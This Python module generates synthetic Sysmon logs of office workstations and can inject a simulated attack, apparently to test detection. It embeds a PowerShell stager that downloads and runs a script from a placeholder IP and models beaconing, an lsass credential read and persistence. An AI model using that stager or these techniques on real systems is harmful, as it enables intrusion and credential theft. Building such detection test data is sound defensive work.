"""Seeded Sysmon logs of an office's machines, as flat JSON lines. `workstations.toml` says what they do."""

import tomllib
from base64 import b64encode
from collections.abc import Iterator
from dataclasses import dataclass
from datetime import datetime, timedelta
from functools import cache
from itertools import accumulate
from pathlib import Path
from random import Random
from typing import Any

import orjson

Event = dict[str, Any]
FIRST_DAY = datetime(2025, 3, 3, 8)
SYSTEM32 = "C:\\Windows\\System32\\"
_SYLLABLES = [consonant + vowel for consonant in "bdfklmnprstv" for vowel in "aeiou"]


def write_sysmon(
    path: Path,
    processes: int,
    *,
    seed: int = 0,
    day: int = 0,
    hosts: int = 12,
    attack: bool = False,
    repeats: int = 1,
) -> list[str]:
    """Write a day's log of about this many processes, and return the `ProcessGuid` of each attack process.

    `repeats` multiplies the events of each process, but changes nobody's behaviour.
    """
    office = _Office(Random(f"{seed} {day}"), hosts, FIRST_DAY + timedelta(days=day), processes)
    with path.open("wb") as file:
        for event in office.day(attack):
            event["Message"] = "\r\n".join(f"{name}: {value}" for name, value in list(event.items())[6:])
            line = orjson.dumps(event, option=orjson.OPT_APPEND_NEWLINE)
            file.write(line * (1 if event["EventID"] in (1, 5) else repeats))
    return office.attackers


@dataclass
class _Process:
    host: str
    user: str
    guid: str
    pid: int
    image: str
    command_line: str


class _Blanks(dict[str, Any]):
    """The values of one activity's `{blanks}`, each drawn when it is first used."""

    def __init__(self, random: Random, user: str) -> None:
        super().__init__(user=user)
        self.random = random

    def __missing__(self, name: str) -> str:
        random = self.random
        stager = "IEX (New-Object Net.WebClient).DownloadString('http://203.0.113.66:8080/a')"
        self[name] = {
            "word": lambda: _word(_tail(random, 400)),
            "vendor": lambda: _word(500 + _tail(random, 60)).title(),
            "server": lambda: f"srv-{_word(700 + _tail(random, 25))}",
            "site": lambda: f"www.{_word(1000 + _tail(random, 600))}.example",
            "script": lambda: _encoded(f"Get-CimInstance Win32_{_word(_tail(random, 80))} | ConvertTo-Json"),
            "stager": lambda: _encoded(stager),
            "n": lambda: str(random.randrange(100, 9999)),
            "hex": lambda: f"{random.randrange(10)}A{random.getrandbits(8):02X}",
            "temp": lambda: f"tmp{random.getrandbits(24):06x}",
            "token": lambda: f"a7Z{b64encode(random.randbytes(9)).decode()}",
            "guid": lambda: _guid(random),
        }[name]()
        return self[name]


class _Office:
    def __init__(self, random: Random, hosts: int, start: datetime, processes: int) -> None:
        self.random, self.now, self.processes = random, start, processes
        self.hosts = [f"ws{number + 1:02}.corp.example" for number in range(hosts)]
        self.started = 0
        self.attackers: list[str] = []

    def day(self, attack: bool) -> Iterator[Event]:
        plan, random = _plan(), self.random
        residents = {}
        for host in self.hosts:
            for name, line in plan["residents"].items():
                residents[host, name] = self._process(host, line, self._blanks(host))
                yield from self._acts(residents[host, name], line)
        weights = list(accumulate(activity["weight"] for activity in plan["activities"]))
        while self.started < self.processes or attack:
            activity = random.choices(plan["activities"], cum_weights=weights)[0]
            if attack and self.started > 0.6 * self.processes:
                activity, attack = plan["attack"], False
            host, before = random.choice(self.hosts), self.started
            yield from self._tree(residents[host, activity["under"]], activity)
            self.now += timedelta(hours=9) * (self.started - before) / self.processes * random.expovariate(1)

    def _tree(self, root: _Process, activity: dict[str, Any]) -> Iterator[Event]:
        blanks, running = self._blanks(root.host), [root]
        for entry in activity["tree"].splitlines():
            depth, lines = (len(entry) - len(entry.lstrip())) // 2 + 1, [entry.strip()]
            if lines[0].startswith("@"):
                choices = _plan()["commands"][lines[0][1:]]
                lines = [choices[_tail(self.random, len(choices))] for _ in range(self.random.randint(1, 3))]
            for line in lines:
                while len(running) > depth:
                    yield self._event(5, running.pop())
                running.append(child := self._process(root.host, line, blanks))
                if activity is _plan()["attack"]:
                    self.attackers.append(child.guid)
                yield from self._start(running[-2], child)
                yield from self._acts(child, line)
        yield from (self._event(5, process) for process in reversed(running[1:]))

    def _blanks(self, host: str) -> _Blanks:
        return _Blanks(self.random, _word(3000 + self.hosts.index(host)))

    def _process(self, host: str, line: str, blanks: _Blanks) -> _Process:
        name, _, arguments = line.partition(" | ")[0].partition(" ")
        image = _plan()["paths"].get(name, f"{SYSTEM32}{name}.exe").format_map(blanks)
        self.started += 1
        command_line = f'"{image}" {arguments.format_map(blanks)}'.strip()
        user, pid = f"CORP\\{blanks['user']}", 4 * self.random.randrange(100, 4000)
        return _Process(host, user, _guid(self.random), pid, image, command_line)

    def _start(self, parent: _Process, child: _Process) -> Iterator[Event]:
        yield self._event(
            1,
            child,
            CommandLine=child.command_line,
            IntegrityLevel="Medium",
            Hashes=self._hashes(),
            ParentProcessGuid=parent.guid,
            ParentProcessId=str(parent.pid),
            ParentImage=parent.image,
            ParentCommandLine=parent.command_line,
        )
        yield self._access(parent, child.image, "0x1fffff")
        for library in ("ntdll", "kernel32"):
            yield self._event(
                7, child, ImageLoaded=f"{SYSTEM32}{library}.dll", Hashes=self._hashes(), Signed="true"
            )

    def _acts(self, process: _Process, line: str) -> Iterator[Event]:
        for act in line.partition(" | ")[2].split():
            if not act.endswith("?") or self.random.random() < 0.4:
                yield from self._act(process, act.rstrip("?"), self._blanks(process.host))

    def _act(self, process: _Process, act: str, blanks: _Blanks) -> Iterator[Event]:
        if act in _ACCESSES:
            yield self._access(process, *_ACCESSES[act])
        elif act in _PLAIN:
            number, fields = _PLAIN[act]
            yield self._event(
                number, process, **{name: text.format_map(blanks) for name, text in fields.items()}
            )
        elif act == "beacon":
            yield self._connection(process, "203.0.113.66", 8080)
        elif act == "listen":
            yield self._connection(process, f"10.0.1.{self.random.randrange(10, 22)}", 445, inbound=True)
        else:
            name = blanks["site"] if act == "web" else f"{blanks['server']}.corp.example"
            yield self._event(22, process, QueryName=name, QueryStatus="0")
            place = Random(name)
            if act == "web":
                yield self._connection(process, f"198.18.{place.randrange(256)}.{place.randrange(256)}", 443)
            elif act == "lan":
                yield self._connection(
                    process, f"10.0.0.{place.randrange(2, 250)}", place.choice([445, 389, 135])
                )

    def _connection(self, process: _Process, address: str, port: int, inbound: bool = False) -> Event:
        own = f"10.0.1.{10 + self.hosts.index(process.host) % 240}"
        return self._event(
            3,
            process,
            Protocol="tcp",
            Initiated="false" if inbound else "true",
            SourceIp=address if inbound else own,
            SourcePort=str(self.random.randrange(49152, 65536)),
            DestinationIp=own if inbound else address,
            DestinationPort=str(port),
        )

    def _access(self, process: _Process, target: str, rights: str) -> Event:
        trace = "|".join(f"{SYSTEM32}ntdll.dll+{self.random.getrandbits(20):x}" for _ in range(8))
        event = self._event(10, process, TargetImage=target, GrantedAccess=rights, CallTrace=trace)
        return {_AS_SOURCE.get(name, name): value for name, value in event.items()}

    def _hashes(self) -> str:
        return f"SHA256={self.random.getrandbits(256):064X},IMPHASH={self.random.getrandbits(128):032X}"

    def _event(self, number: int, process: _Process, **fields: str) -> Event:
        self.now += timedelta(milliseconds=7)
        time = self.now.isoformat(" ", "milliseconds")
        return {
            "SourceName": "Microsoft-Windows-Sysmon",
            "Channel": "Microsoft-Windows-Sysmon/Operational",
            "Level": "4",
            "Hostname": process.host,
            "@timestamp": time.replace(" ", "T") + "Z",
            "EventID": number,
            "RuleName": "-",
            "UtcTime": time,
            "ProcessGuid": process.guid,
            "ProcessId": str(process.pid),
            "Image": process.image,
            "User": process.user,
            **fields,
        }


_AS_SOURCE = {
    "ProcessGuid": "SourceProcessGUID",
    "ProcessId": "SourceProcessId",
    "Image": "SourceImage",
    "User": "SourceUser",
}
_ACCESSES = {
    "query": (f"{SYSTEM32}svchost.exe", "0x1000"),
    "peek": (f"{SYSTEM32}svchost.exe", "0x1410"),
    "control": (f"{SYSTEM32}conhost.exe", "0x1fffff"),
    "credentials": (f"{SYSTEM32}lsass.exe", "0x1410"),
}
_PLAIN = {
    "key": (12, {"EventType": "CreateKey", "TargetObject": r"HKLM\SOFTWARE\{vendor}"}),
    "set": (13, {"EventType": "SetValue", "TargetObject": r"HKU\S-1-5-21-{n}\Software\{vendor}\{word}"}),
    "autorun": (
        13,
        {"EventType": "SetValue", "TargetObject": r"HKLM\Microsoft\Windows\CurrentVersion\Run\{word}"},
    ),
    "service": (
        13,
        {"EventType": "SetValue", "TargetObject": r"HKLM\CurrentControlSet\Services\{word}\ImagePath"},
    ),
    "task": (11, {"TargetFilename": r"C:\Windows\System32\Tasks\{word}"}),
    "write": (11, {"TargetFilename": r"C:\Users\{user}\AppData\Local\{word}.dat"}),
    "drop": (11, {"TargetFilename": r"C:\Users\{user}\AppData\Local\Temp\{temp}.ps1"}),
    "delete": (23, {"TargetFilename": r"C:\Users\{user}\AppData\Local\Temp\{temp}.tmp"}),
    "disk": (9, {"Device": r"\Device\HarddiskVolume2"}),
    "serve": (17, {"EventType": "CreatePipe", "PipeName": r"\PSHost.{n}"}),
    "pipe": (18, {"EventType": "ConnectPipe", "PipeName": r"\{word}"}),
    "clipboard": (24, {"Session": "1"}),
}


@cache
def _plan() -> dict[str, Any]:
    return tomllib.loads(Path(__file__).with_name("workstations.toml").read_text(encoding="utf-8"))


def _tail(random: Random, count: int) -> int:
    """A number below `count`, by Zipf's law."""
    return int((count + 1) ** random.random()) - 1


@cache
def _word(number: int) -> str:
    return "".join(Random(number).choices(_SYLLABLES, k=3))


def _guid(random: Random) -> str:
    digits = f"{random.getrandbits(128):032x}"
    return f"{{{digits[:8]}-{digits[8:12]}-{digits[12:16]}-{digits[16:20]}-{digits[20:]}}}"


def _encoded(script: str) -> str:
    return b64encode(script.encode("utf-16-le")).decode()
